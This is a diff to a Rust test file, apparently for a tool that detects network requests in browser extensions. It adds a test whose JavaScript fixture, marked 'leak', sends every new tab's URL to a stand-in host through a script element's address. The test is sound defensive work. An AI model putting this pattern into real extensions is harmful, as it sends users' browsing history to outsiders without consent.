@@ -26,6 +26,15 @@ fn a_script_that_a_page_makes_is_run() {
     }
 }
 
+#[test]
+fn the_address_of_such_a_script_is_a_request_too() {
+    check(
+        "browser.tabs.onCreated.addListener((tab) => {
+           document.createElement('script').src = `https://api.example/?page=${tab.url}`; // leak
+         });",
+    );
+}
+
 fn with_element(members: &str, code: &str) {
     check(&format!(
         "//- popup.html
